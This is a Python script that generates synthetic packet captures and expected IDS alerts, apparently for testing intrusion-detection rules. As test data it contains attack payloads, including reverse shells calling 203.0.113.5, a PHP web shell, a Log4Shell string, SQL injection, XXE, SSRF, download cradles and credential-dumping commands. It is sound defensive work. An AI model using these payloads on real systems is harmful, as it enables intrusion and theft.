#!/usr/bin/env python3
"""Writes the sample captures, and the alerts that the starter rules must raise on them.

    pcaps/generate.py

The traffic is made up, between documentation addresses, and the same on every run.
"""

import ipaddress
import struct
from dataclasses import dataclass, field
from pathlib import Path

ICMP, TCP, UDP = 1, 6, 17
FIN, SYN, PUSH, ACK = 1, 2, 8, 16
PROTOCOL_NAMES = {ICMP: "ICMP", TCP: "TCP", UDP: "UDP"}
START_SECONDS = 1_767_225_600
CLIENT, SERVER = "198.51.100.7", "192.0.2.10"
CLIENT6, SERVER6 = "2001:db8:1::7", "2001:db8:2::10"
OK = b"HTTP/1.1 200 OK\r\nContent-Length: 3\r\n\r\nok\n"


def get(target: str, header: str = "Accept: */*") -> bytes:
    return f"GET {target} HTTP/1.1\r\nHost: www.example.com\r\n{header}\r\n\r\n".encode()


def post(body: str) -> bytes:
    head = f"POST /submit HTTP/1.1\r\nHost: www.example.com\r\nContent-Length: {len(body)}"
    return f"{head}\r\n\r\n{body}".encode()


def agent(name: str) -> bytes:
    return get("/", f"User-Agent: {name}")


def query(name: str, kind: int = 1, family: int = 1) -> bytes:
    labels = b"".join(bytes([len(label)]) + label for label in name.encode().split(b"."))
    return (
        struct.pack("!6H", 0x1234, 0x0100, 1, 0, 0, 0)
        + labels
        + struct.pack("!BHH", 0, kind, family)
    )


def with_length(message: bytes) -> bytes:
    return struct.pack("!H", len(message)) + message


WEB = {
    1000002: get("/view?file=..%5c..%5cwindows%5cwin.ini"),
    1000003: get("/static/%2e%2e/%2e%2e/secret.txt"),
    1000005: get("/login?user=admin%27+or+%271%27=%271"),
    1000006: get("/item?id=1;waitfor+delay+'0:0:5'"),
    1000007: get("/item?id=1;exec+master..xp_cmdshell+'dir'"),
    1000008: get("/search?q=%3Cscript%3Ealert(1)%3C/script%3E"),
    1000010: get("/cgi-bin/status", "Referer: () { :; }; echo test"),
    1000011: get("/", "Content-Type: %{(#a=@ognl.OgnlContext@DEFAULT_MEMBER_ACCESS)}"),
    1000012: post("class.module.classLoader.resources=test"),
    1000013: get("/index.php?page=php://filter/resource=index"),
    1000014: get("/index.php?-d+allow_url_include%3d1"),
    1000015: get("/vendor/phpunit/phpunit/src/Util/PHP/eval-stdin.php"),
    1000016: post('<!DOCTYPE a [<!ENTITY b SYSTEM "file:///etc/hostname">]><a>&b;</a>'),
    1000017: get("/preview?url=http://169.254.169.254/"),
    1000018: get("/", "Cookie: session=rO0ABXNyAAR0ZXN0"),
    1000103: post("cmd=bash -i >& /dev/tcp/203.0.113.5/4444"),
    1000104: post("cmd=nc -e /bin/sh 203.0.113.5 4444"),
    1000107: post("<?php system($_GET['c']); ?>"),
    1000108: post("powershell.exe -nop -enc ZQBjAGgAbwAgAGgAaQA="),
    1000201: agent("sqlmap/1.8"),
    1000202: agent("Mozilla/5.00 (Nikto/2.1.6)"),
    1000203: agent("Mozilla/5.0 (compatible; Nmap Scripting Engine)"),
    1000204: get("/nice%20ports%2C/Tri%6Eity.txt%2ebak"),
    1000205: agent("masscan/1.3"),
    1000206: agent("gobuster/3.6"),
    1000208: get("/.git/config"),
    1000209: get("/.env"),
    1000301: get("/admin", "Authorization: Basic ZXhhbXBsZTpleGFtcGxl"),
    1000304: post("user=example&password=example"),
    1000305: post("-----BEGIN EC PRIVATE KEY-----\n(no key)\n"),
    1000306: post("aws_secret_access_key = EXAMPLEEXAMPLE"),
    1000403: post("(New-Object Net.WebClient).DownloadString('http://example.com/a')"),
    1000404: post("certutil -urlcache -f http://example.com/a a"),
    1000410: post("Only the middle of the file: $EICAR-STANDARD-ANTIVIRUS-TEST-FILE!$"),
}

# By sid: the server's port, and what the client sends.
OTHER_TCP = {
    1000101: (4444, b"uid=0(root) gid=0(root) groups=0(root)\n"),
    1000102: (4444, b"Microsoft Windows [Version 10.0.20348.1]\r\n"),
    1000105: (4444, b"python3 -c 'import pty; pty.spawn(\"/bin/bash\")'\n"),
    1000106: (4444, b"bash: no job control in this shell\n"),
    1000110: (9999, b"\x90\x90h//shh/bin\x89\xe3"),
    1000210: (22, b"SSH-2.0-Nmap-SSH2-Hostkey\r\n"),
    1000302: (21, b"USER example\r\nPASS example\r\n"),
    1000303: (25, b"EHLO example.com\r\nAUTH PLAIN AGV4YW1wbGUAZXhhbXBsZQ==\r\n"),
    1000401: (23, b"/bin/busybox ABCDE\r\n"),
    1000402: (23, b"cd /tmp || cd /var/run || cd /mnt\r\n"),
    1000405: (4444, b"vssadmin delete shadows /?\r\n"),
    1000406: (4444, b"sekurlsa::logonpasswords\r\n"),
    1000407: (3333, b'{"id": 1, "method": "mining.subscribe", "params": []}\n'),
    1000408: (6379, b"*4\r\n$6\r\nconfig\r\n$3\r\nset\r\n$3\r\ndir\r\n$15\r\n/var/spool/cron\r\n"),
    1000409: (445, "\\PSEXESVC".encode("utf-16-le")),
    1000502: (53, with_length(query("example.com", kind=252))),
}

DATAGRAMS = {
    1000207: (5060, b"OPTIONS sip:100@example.com SIP/2.0\r\nUser-Agent: friendly-scanner\r\n\r\n"),
    1000307: (
        161,
        b"\x30\x19\x02\x01\x01\x04\x07private\xa0\x0b\x02\x01\x01\x02\x01\0\x02\x01\0\x30\0",
    ),
    1000501: (53, query("version.bind", kind=16, family=3)),
    1000504: (53, query("example.oastify.com")),
    1000505: (53, query("example.ngrok.io")),
    1000603: (123, b"\x17\0\x03\x2a\0\0\0\0"),
    1000604: (11211, b"\0\x01\0\0\0\x01\0\0stats\r\n"),
}


def with_checksum(data: bytes, at: int, pseudo_header: bytes = b"") -> bytes:
    summed = pseudo_header + data + bytes(len(data) % 2)
    total = int.from_bytes(summed, "big") % 0xFFFF
    return data[:at] + struct.pack("!H", 0xFFFF - total) + data[at + 2 :]


def frame(source: str, destination: str, protocol: int, segment: bytes) -> bytes:
    """An Ethernet frame around the segment, with its checksums filled in."""
    ends = [ipaddress.ip_address(address).packed for address in (source, destination)]
    addresses = b"".join(ends)
    pseudo_header = (
        b"" if protocol == ICMP else addresses + struct.pack("!HH", protocol, len(segment))
    )
    segment = with_checksum(segment, {ICMP: 2, TCP: 16, UDP: 6}[protocol], pseudo_header)
    ethernet = b"".join(b"\0\0\x5e\0\x53" + end[-1:] for end in reversed(ends))
    if ":" in source:
        header = struct.pack("!HIHBB", 0x86DD, 6 << 28, len(segment), protocol, 64)
        return ethernet + header + addresses + segment
    header = struct.pack("!BBHHHBBH", 0x45, 0, 20 + len(segment), 0, 0x4000, 64, protocol, 0)
    return ethernet + b"\x08\0" + with_checksum(header + addresses, 10) + segment


@dataclass
class Capture:
    frames: list[bytes] = field(default_factory=list)
    # The sid, protocol, source and destination of each alert.
    alerts: list[tuple[int, str, str, str]] = field(default_factory=list)
    client_port: int = 40_000

    def expect(self, sid: int | None, protocol: int, source: str, destination: str) -> None:
        if sid:
            # EVE writes IPv6 addresses in full.
            ends = [ipaddress.ip_address(end).exploded for end in (source, destination)]
            self.alerts.append((sid, PROTOCOL_NAMES[protocol], ends[0], ends[1]))

    def tcp(
        self,
        port: int,
        request: bytes,
        sid: int | None = None,
        *,
        reply: bytes = b"",
        reply_sid: int | None = None,
        hosts: tuple[str, str] = (CLIENT, SERVER),
        cuts: tuple[int, ...] = (),
    ) -> None:
        """A whole connection. The request is cut at `cuts`, and its pieces are sent last first."""
        self.client_port += 1
        ports, first = (self.client_port, port), (1_000, 5_000)

        def send(side: int, flags: int, sent: int, received: int, data: bytes = b"") -> None:
            other = 1 - side
            numbers = first[side] + sent, first[other] + received if flags & ACK else 0
            header = struct.pack(
                "!HHIIBBHI", ports[side], ports[other], *numbers, 5 << 4, flags, 65_535, 0
            )
            self.frames.append(frame(hosts[side], hosts[other], TCP, header + data))

        send(0, SYN, 0, 0)
        send(1, SYN | ACK, 0, 1)
        send(0, ACK, 1, 1)
        for start, end in reversed(list(zip((0, *cuts), (*cuts, len(request)), strict=True))):
            send(0, PUSH | ACK, 1 + start, 1, request[start:end])
        asked, answered = 1 + len(request), 1 + len(reply)
        send(1, ACK, 1, asked, reply)
        send(0, FIN | ACK, asked, answered)
        send(1, FIN | ACK, answered, asked + 1)
        send(0, ACK, asked + 1, answered + 1)
        self.expect(sid, TCP, *hosts)
        self.expect(reply_sid, TCP, hosts[1], hosts[0])

    def udp(
        self,
        port: int,
        data: bytes,
        sid: int | None = None,
        hosts: tuple[str, str] = (CLIENT, SERVER),
    ) -> None:
        self.client_port += 1
        header = struct.pack("!4H", self.client_port, port, 8 + len(data), 0)
        self.frames.append(frame(*hosts, UDP, header + data))
        self.expect(sid, UDP, *hosts)

    def ping(self, data: bytes, *sids: int) -> None:
        header = struct.pack("!BBHHH", 8, 0, 0, 1, len(self.frames))
        self.frames.append(frame(CLIENT, SERVER, ICMP, header + data))
        for sid in sids:
            self.expect(sid, ICMP, CLIENT, SERVER)

    def pcap(self) -> bytes:
        out = struct.pack("<IHHIIII", 0xA1B2C3D4, 2, 4, 0, 0, 65_535, 1)
        for number, data in enumerate(self.frames):
            seconds, microseconds = divmod(number * 10_000, 1_000_000)
            out += (
                struct.pack("<4I", START_SECONDS + seconds, microseconds, len(data), len(data))
                + data
            )
        return out


def add_benign(capture: Capture) -> None:
    """Ordinary traffic, some of it close to what the rules look for."""
    capture.udp(53, query("www.example.com"))
    capture.udp(53, query("onion.example.org", kind=28), hosts=(CLIENT6, SERVER6))
    capture.tcp(53, with_length(query("example.com", kind=6)))
    capture.tcp(80, agent("Mozilla/5.0 (X11; Linux x86_64)"), reply=OK)
    capture.tcp(80, get("/search?q=credit+union+selection&password="), reply=OK)
    capture.tcp(80, get("/docs/../etc/environment.html"), reply=OK, hosts=(CLIENT6, SERVER6))
    capture.tcp(80, post("-----BEGIN PUBLIC KEY-----\n"), reply=OK, cuts=(20,))
    capture.tcp(22, b"SSH-2.0-OpenSSH_9.6\r\n", reply=b"SSH-2.0-OpenSSH_9.2\r\n")
    capture.ping(bytes(range(56)))


def add_attacks(capture: Capture) -> None:
    accounts = b"HTTP/1.1 200 OK\r\nConnection: close\r\n\r\nroot:x:0:0:root:/root:/bin/bash\n"
    capture.tcp(80, get("/view?file=../../etc/passwd"), 1000001, reply=accounts, reply_sid=1000109)
    injection = get("/item?id=1+UNION+SELECT+name+FROM+users")
    cuts = (injection.index(b"ION"), injection.index(b"ECT"))
    capture.tcp(80, injection, 1000004, reply=OK, cuts=cuts)
    capture.tcp(
        80, agent("${jndi:ldap://example.com/a}"), 1000009, reply=OK, hosts=(CLIENT6, SERVER6)
    )
    capture.udp(53, query("example.onion"), 1000503, hosts=(CLIENT6, SERVER6))
    capture.ping(b"\xd5\x20\x08\x80" + bytes(24) + b"SSH-2.0-OpenSSH_9.6\r\n", 1000601, 1000602)
    for sid, request in WEB.items():
        capture.tcp(80, request, sid, reply=OK)
    for sid, (port, request) in OTHER_TCP.items():
        capture.tcp(port, request, sid)
    for sid, (port, data) in DATAGRAMS.items():
        capture.udp(port, data, sid)


def main() -> None:
    folder = Path(__file__).parent
    benign, sample = Capture(), Capture()
    add_benign(benign)
    add_benign(sample)
    add_attacks(sample)
    (folder / "benign.pcap").write_bytes(benign.pcap())
    (folder / "sample.pcap").write_bytes(sample.pcap())
    rows = ("\t".join(map(str, alert)) + "\n" for alert in sorted(sample.alerts))
    (folder / "sample.alerts.tsv").write_text("sid\tproto\tsrc_ip\tdest_ip\n" + "".join(rows))


if __name__ == "__main__":
    main()
